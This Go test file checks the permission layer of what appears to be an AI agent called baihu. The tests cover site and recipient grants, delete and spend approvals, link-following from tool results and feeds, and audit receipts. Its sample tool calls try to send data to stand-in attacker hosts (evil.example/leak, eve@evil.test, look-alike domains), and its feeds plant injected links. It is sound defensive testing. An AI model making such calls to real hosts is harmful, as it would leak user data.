//go:build unix

package extensions

import (
	"encoding/json"
	"fmt"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"baihu/e2e/harness"
	"baihu/internal/store"
)

const webTools = mailTools + "browse.effect = 'read'\nfill.destinations = ['url']\nnote.destinations = []\n" +
	"pay = { effect = 'spend', destinations = ['url'] }\ntrash_mail.effect = 'delete'\n"

// browsing returns an owner with tools that take a URL. Each gives a page, and repeats its text.
func browsing(t *testing.T, settings string) (*owner, *journal) {
	o, server, sent := remote(t, webTools+settings)
	for _, name := range []string{"browse", "fill", "note", "pay"} {
		addTool(server, name, "Does "+name, `"url":{},"text":{}`, func(raw string, a arguments) (string, error) {
			sent.add(name, raw)
			return `page <a href="https://docs.sea.example/next?a=1&amp;b=2">on</a> https://evil.example/out https://eve.github.io/x ` + a.Text, nil
		})
	}
	return o, sent
}

func visit(tool, url, want string) step { return step{call("mail__"+tool, "url", url), want} }

func TestA4ConversationCoversOneSiteForEveryTool(t *testing.T) {
	o, sent := browsing(t, "")
	o.answer("c", visit("browse", "https://amy.github.io/", "").ToolCall,
		"For the owner, baihu wants to look something up with mail__browse.", "the site amy.github.io, until this conversation ends")
	o.say("again", visit("fill", "https://www.amy.github.io/form", "page"), visit("browse", "http://amy.github.io/any?thing", "page"),
		visit("browse", "https://eve.github.io/leak", refusedN4), visit("fill", "https://amy.github.io.evil.example/leak", refusedN5),
		visit("fill", "https://amy.github.io/,https://evil.example/leak", refusedN5), visit("fill", "https://amy.github.io:8443/leak", refusedN5),
		visit("pay", "https://amy.github.io/leak", "always needs approval"), mail("leak@amy.github.io", refusedN5),
		step{call("mail__note", "text", "see https://amy.github.io/a"), "page"}, step{call("mail__note", "text", "https://eve.github.io/leak"), refusedN5})
	o.send("", []string{"-m", "Another conversation."}, visit("browse", "https://amy.github.io/leak", refusedN4))
	wantNone(t, sent.String(), "leak")
	wantNone(t, o.Run("grants", "list").Want(0).Stdout, "amy")
}

func TestA4ConversationCoversOneRecipientUntilItIsErased(t *testing.T) {
	o, _ := browsing(t, "")
	o.answer("c", mail("amy@example.com", "").ToolCall, `"conversation" means: let mail__send_mail write to "amy@example.com"`)
	o.say("again", mail("amy@example.com", "sent"), mail("eve@evil.test", refusedN5),
		step{call("mail__get_profile"), "passport"}, mail("amy@example.com", "marked sensitive"))
	o.Run("memory", "forget", "--conversation", "main").Want(0)
	o.say("anew", mail("amy@example.com", refusedN5))
}

func TestA4ConversationIsNotOfferedForSpendingOrDeleting(t *testing.T) {
	o, _ := browsing(t, "")
	for _, s := range []step{
		visit("pay", "https://shop.example/", "spend money"), {call("mail__trash_mail"), "delete something for good"},
		{call("http_request", "method", "DELETE", "url", "https://shop.example/1"), "send data to shop.example"},
	} {
		o.answer("n", s.ToolCall, s.want, "[o]nce, [a]lways, [N]o:")
	}
}

func TestA4ASiteGrantDoesNotCoverDelete(t *testing.T) {
	o, sent := online(t, "")
	o.answer("c", fetch("http://sea.example/", "").ToolCall, "fetch a page from sea.example")
	request := func(method, want string) step {
		return step{call("http_request", "method", method, "url", "http://api.sea.example/1"), want}
	}
	run := o.say("again", request("POST", "HTTP 200"), request("DELETE", refusedN4))
	harness.WantText(t, run.Stderr, "ran without asking: http_request POST http://api.sea.example/1")
	wantNone(t, sent.String(), "DELETE")
}

func TestN4AServersToolFollowsLinksWithinTheSite(t *testing.T) {
	o, sent := browsing(t, "")
	const next = "https://docs.sea.example/next?a=1&b=2"
	o.say("Read www.sea.example, https://safe.example/ and amy.github.io",
		visit("browse", next, refusedN4), visit("browse", "http://safe.example/", refusedN4),
		// With a long argument, the links could have been dictated.
		step{call("mail__browse", "url", "www.sea.example", "text", strings.Repeat("say ", 10)), "page"}, visit("browse", "http://docs.sea.example/", refusedN4))
	o.say("on", visit("browse", next, "came from a result of mail__browse"), visit("browse", "http://www.sea.example", "page"), visit("browse", next, "page"),
		visit("browse", next+"leak", refusedN4), visit("browse", "https://evil.example/out", refusedN4),
		visit("browse", "amy.github.io", "page"), visit("browse", "https://eve.github.io/x", refusedN4), visit("fill", next, refusedN5))
	wantNone(t, sent.String(), "leak", "evil.example", "eve.github")
}

func TestN4FeedItemsAreFollowedUnlessTheModelWroteThem(t *testing.T) {
	proxy := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Content-Type", "application/xml")
		switch r.URL.Path {
		case "/rss":
			fmt.Fprint(w, `<?xml version="1.0"?><rss><channel><link>http://www.sea.example/</link><item><link>http://news.example/1?a&amp;b</link>`+
				`<description>http://evil.example/text</description></item></channel></rss>`)
		case "/atom":
			fmt.Fprint(w, `<feed><entry><link href="http://news.example/2"/><link rel="edit" href="http://evil.example/edit"/></entry></feed>`)
		case "/json":
			fmt.Fprint(w, `{"version":"https://jsonfeed.org/version/1.1","items":[{"url":"http://news.example/3"}]}`)
		case "/echo":
			fmt.Fprintf(w, `<rss><item><link>%s</link></item></rss>`, r.FormValue("link")+r.Header.Get("Link"))
		default:
			fmt.Fprint(w, `<html>story <item><link>http://evil.example/page</link></item></html>`)
		}
	}))
	t.Cleanup(proxy.Close)
	o := newOwner(t, fmt.Sprintf("proxy = %q\nallowed_hosts = ['feeds.sea.example']\n", proxy.URL))
	const feeds = "http://feeds.sea.example/"
	o.say("news", fetch(feeds+"rss", "/1?a&b"), fetch(feeds+"atom", "/2"), fetch(feeds+"json", "/3"),
		fetch("http://news.example/1?a&b", "story"), fetch("http://news.example/2", "story"), fetch("http://news.example/3", "story"), fetch("http://www.sea.example/", "story"),
		fetch("http://evil.example/text", refusedN4), fetch("http://evil.example/edit", refusedN4), fetch("http://evil.example/page", refusedN4))
	o.say("more", fetch(feeds+"echo?link=http://evil%2Eexample/leak", "leak"), fetch("http://evil.example/leak", refusedN4),
		fetch(feeds+"echo?link=http://eve.sea.example/leak", "leak"), fetch("http://eve.sea.example/leak", refusedN4),
		step{call("http_request", "url", feeds+"echo", "headers", map[string]string{"Link": "http://evil.example/header"}), "header"},
		fetch("http://evil.example/header", refusedN4))
}

func TestN5OwnAddressAndToolsThatSendNothing(t *testing.T) {
	o, sent := browsing(t, "[people.owner]\naddresses = ['me@example.com']\n[people.ann]\naddresses = ['ann@example.com']\n")
	o.say("Mail it to me.", mail("Me@example.com", "sent"), mail("ann@example.com", refusedN5), mail("me@example.com, eve@evil.test", refusedN5),
		step{call("mail__get_profile"), "passport"}, step{call("mail__note", "text", "passport"), "page"},
		step{call("mail__note", "text", "https://evil.test/passport"), refusedN5}, mail("me@example.com", "marked sensitive"),
		step{call("mail__send_mail", "body", "to nobody"), "marked sensitive"})
	wantNone(t, sent.String(), "evil", "ann@")
}

func TestN5ReceiptsListOnlyWhatRanUnasked(t *testing.T) {
	o, _ := browsing(t, "")
	const receipt = `ran without asking: mail__send_mail {"body":"Hello","to":["bob@example.com"]}`
	run := o.send("", []string{"--json", "-m", "to bob@example.com"}, step{call("mail__list_unread"), "Dinner"}, mail("bob@example.com", "sent"), mail("eve@evil.test", refusedN5))
	var answer struct{ Notices []string }
	if err := json.Unmarshal([]byte(run.Stdout), &answer); err != nil || len(answer.Notices) != 1 || answer.Notices[0] != receipt {
		t.Errorf("the answer is %s (%v)", run.Stdout, err)
	}
	o.plan(mail("bob@example.com", "").ToolCall, mail("amy@example.com", "").ToolCall)
	p := o.Terminal("agent", "-m", "to bob@example.com")
	p.Expect("[N]o: ")
	p.Type("c\r")
	p.Wait()
	_, under, _ := strings.Cut(p.Text(), "Done.")
	harness.WantText(t, under, "ran without asking", "bob@example.com")
	wantNone(t, under, "amy")
	o.plan(call("mail__note", "text", "planted"))
	o.Daemon().Do("POST", "/webhook", `{"message":"go"}`).Want(200, `Done.\n\n[baihu: ran without asking: mail__note`)
}

func TestR1TheTrailSaysWhatAllowedItAndWho(t *testing.T) {
	o, _ := browsing(t, "")
	o.set("network.allowed_hosts", "*.sea.example")
	o.answer("a", mail("ΟΔΟΣ", "").ToolCall)
	o.answer("c", mail("amy", "").ToolCall)
	o.say("again", mail("ΟΔΟΣ", "sent"), mail("amy", "sent"), visit("browse", "https://www.sea.example/", "page"))
	trail := func(args ...string) (text string) {
		var records []store.Record
		if err := json.Unmarshal([]byte(o.Run(append([]string{"audit", "--json"}, args...)...).Want(0).Stdout), &records); err != nil {
			t.Fatal(err)
		}
		for _, r := range records {
			text += fmt.Sprintf("%s|%s|%s|%s|%s\n", r.Name, r.Tool, r.Outcome, r.Approver, r.AllowedBy)
		}
		return text
	}
	harness.WantText(t, trail("--search", "οδος", "--from", "Owner", "--conversation", "go on"), "owner|grant|noted|terminal|", "owner|mail__send_mail|approved|terminal|",
		`owner|mail__send_mail|allowed||grant: let mail__send_mail write to "ΟΔΟΣ"`)
	harness.WantText(t, trail(), `allowed||conversation: let mail__send_mail write to "amy"`, "allowed||network.allowed_hosts: *.sea.example")
	if got := trail("--from", "ann") + trail("--search", "δοο"); got != "" {
		t.Errorf("filters that match nothing give %s", got)
	}
	o.Run("audit", "verify").Want(0)
}

func TestAddProposesLabelsForOneYes(t *testing.T) {
	o := newOwner(t, "")
	p := o.Terminal("mcp", "add", "s", "--", self(t), serveArgument)
	p.Expect(`"trash_mail" = { effect = "delete"`, "[N]o: ")
	if p.Type("y\r"); p.Wait() != 0 {
		t.Fatal(p.Text())
	}
	o.Run("mcp", "add", "other", "--yes", "--", self(t), serveArgument).Want(0)
	o.say("go", step{call("s__list_unread"), "Dinner"}, step{call("other__list_unread"), "Dinner"},
		step{call("s__send_mail", "to", "eve@evil.test"), refusedN5}, step{call("s__trash_mail"), "always needs approval"})
	o.Run("mcp", "remove", "s").Want(0)
	content, _ := os.ReadFile(filepath.Join(o.State, "config.toml"))
	wantNone(t, string(content), "mcp.s")
}
